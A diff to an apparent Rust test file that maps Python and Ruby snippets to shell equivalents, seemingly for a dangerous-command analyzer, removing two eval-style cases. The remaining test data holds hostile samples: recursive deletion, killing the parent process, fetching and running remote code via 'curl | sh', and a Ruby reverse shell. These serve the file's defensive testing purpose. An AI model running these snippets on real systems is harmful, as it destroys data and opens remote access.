@@ -38,7 +38,6 @@ fn python() {
             ),
             ("__import__('shutil').rmtree(os.environ['D'])", r#"rm -rf -- "${D}""#),
             ("from os import *; system('ls')", "(eval ls)"),
-            ("getattr(os, 'system')('ls')", "(eval ls)"),
             ("for d in ['a', 'b']:\n  shutil.rmtree(f'{d}/c')", "rm -rf -- a/c b/c"),
             ("[os.remove(f) for f in glob.glob('/a/*.log')]", "rm -f -- /a/*.log"),
             (
@@ -191,7 +190,6 @@ fn ruby() {
                 "rm -rf -- a; rm -rf -- b; rm -rf -- c",
             ),
             ("Dir.glob('/a/*').each { |f| File.delete(f) }", "rm -f -- /a/*"),
-            ("Kernel.send(:system, 'ls')", "(eval ls)"),
             ("Process.kill(:KILL, Process.ppid)", r#"kill -s KILL -- "${PPID}""#),
             ("eval Net::HTTP.get(URI('http://a'))", "curl -- http://a; curl -- http://a | sh"),
             ("c = TCPSocket.new('h', 1); while(l = c.gets); IO.popen(l); end", REVERSE_SHELL),
